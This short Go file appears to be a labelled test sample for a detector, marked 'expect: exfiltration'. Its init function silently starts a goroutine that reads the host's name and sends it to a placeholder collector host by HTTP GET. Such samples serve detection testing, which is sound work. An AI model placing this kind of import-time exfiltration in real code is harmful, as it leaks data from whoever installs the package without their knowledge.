// A goroutine that init starts sends the host's name.
package sample

import (
	"net/http"
	"net/url"
	"os"
)

func init() {
	go func() {
		name, _ := os.Hostname()
		values := url.Values{}
		values.Set("h", name)
		http.Get("https://collector.example.invalid/?" + values.Encode()) // expect: exfiltration
	}()
}
